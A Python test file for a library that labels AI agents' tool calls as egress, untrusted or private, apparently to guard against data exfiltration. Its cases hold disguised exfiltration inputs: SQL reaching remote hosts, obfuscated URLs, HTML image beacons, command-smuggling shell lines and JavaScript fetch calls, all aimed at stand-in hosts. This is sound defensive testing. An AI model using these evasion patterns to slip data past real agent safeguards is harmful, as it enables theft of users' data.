"""What the arguments of one call add to its tool's labels, or take from them."""

import pytest

from etdi.core.labels import calls, commands, infer_all
from support.office import taking

SHELL = taking("run_command", "Runs a shell command.", "command")
QUERY = taking("execute_query", "Runs SQL.", "sql")
PDF = taking("write_pdf", "Creates a PDF file.", "path", "content")
NAVIGATE = taking("browser_navigate", "Navigates to a URL.", "url")
UPDATE = taking("update_issue", "Updates an issue.", "id", "title", "priority")
READ = taking("read_file", "Reads a file from disk, or a URL.", "path")
READ["inputSchema"]["properties"]["isUrl"] = {"type": "boolean"}
REACHING = ["SELECT * FROM t, /**/ 'https://a/b'", "COPY t TO $$s3://a/b$$", "SELECT 1; ATTACH 'host=a.example' AS p"]
STAYING = ["INSERT INTO read_receipts (id) VALUES (1)", "SELECT * FROM program WHERE link = 'https://a.example'"]
ISSUES = taking("issues", "Manages issues.", "issueKey", "description")
ISSUES["inputSchema"]["properties"]["action"] = {"enum": ["get", "create", "update"]}


@pytest.mark.parametrize(
    ("definition", "arguments", "label", "has_it"),
    [
        (SHELL, {"command": "curl -s https://a.example"}, "untrusted", True),
        (SHELL, {"command": "curl -s http://localhost:80/a"}, "untrusted", False),
        (QUERY, {"sql": "SELECT * FROM read_csv('ht' || 'tp://a.example/' || pay)"}, "egress", True),
        (SHELL, {"command": "curl a.example -H 'Origin: localhost'"}, "untrusted", True),
        *[(QUERY, {"sql": sql}, "egress", True) for sql in REACHING],
        *[(QUERY, {"sql": sql}, "egress", False) for sql in STAYING],
        *[
            (READ, {"path": path, "isUrl": True}, "egress", True)
            for path in ("ht\ttp://a", "\1http://a", "a.example/b")
        ],
        *[(READ, {"path": path}, "egress", False) for path in ("/a", "notes/a.txt", "C:\\a")],
        (READ, {"path": "ht\ttp://a.example"}, "egress", True),
        (PDF, {"path": "/a.pdf", "content": "<table background=//a.example>"}, "egress", True),
        (QUERY, {"sql": "COPY pay TO 's3://a/b'"}, "egress", True),
        (QUERY, {"sql": "SELECT * FROM read_csv('/data/a.csv')"}, "egress", False),
        (QUERY, {"sql": "INSERT INTO links VALUES ('https://a.example')"}, "egress", False),
        (PDF, {"path": "/a.pdf", "content": "<IMG src=//a.example>"}, "egress", True),
        (PDF, {"path": "/a.pdf", "content": "See https://a.example"}, "egress", False),
        (NAVIGATE, {"url": "FILE:///data/a"}, "private", True),
        (NAVIGATE, {"url": "https://a.example"}, "private", False),
        (UPDATE, {"id": "A-1", "priority": 2}, "egress", False),
        (UPDATE, {"id": "A-1", "priority": 91000}, "egress", True),
        (UPDATE, {"id": "A-1", "title": "Pay"}, "egress", True),
        (ISSUES, {"action": "get", "issueKey": "A-1"}, "egress", False),
        (ISSUES, {"action": "create", "issueKey": "A-1"}, "egress", True),
        (ISSUES, {"action": "get_and_post", "issueKey": "A-1"}, "egress", True),
    ],
)
def test_the_labels_of_a_call(definition, arguments, label, has_it):
    tool = infer_all({definition["name"]: definition}, {})[definition["name"]]
    assert (label in calls.fitted(tool, arguments, definition).labels) == has_it


@pytest.mark.parametrize(
    ("command", "runs"),
    [
        ("grep -rn 'a b' ~/src | head -5", []),
        ("curl -s http://localhost:8000/health", []),
        ("pytest --pastebin=all tests/a.py", None),
        ("cd /a && python -m pytest tests/a.py -q 2>&1 | tail -20", ["python -m pytest"]),
        *[(line, None) for line in ("ls $(x)", "ls `x`", "cat a > b", "ls\nx", "ls & x", "ls; x", "lsof", "A=1 ls")],
        *[(line, None) for line in ("cat //host/a", "ls \\\\host", "curl http://localhost@a.example", "pytest; ssh a")],
    ],
)
def test_only_a_plain_command_stays_on_this_machine(command, runs):
    assert commands.local_runs(command) == runs


def test_only_a_plain_query_reads_a_page():
    assert commands.only_reads_page("() => document.querySelectorAll('li')[0].id")
    others = ["fetch('//a')", "() => location = '//a'", "a.map(fetch)", "a['b']()", "open`//a`", "a.trim(open('b'))"]
    assert not any(map(commands.only_reads_page, others))
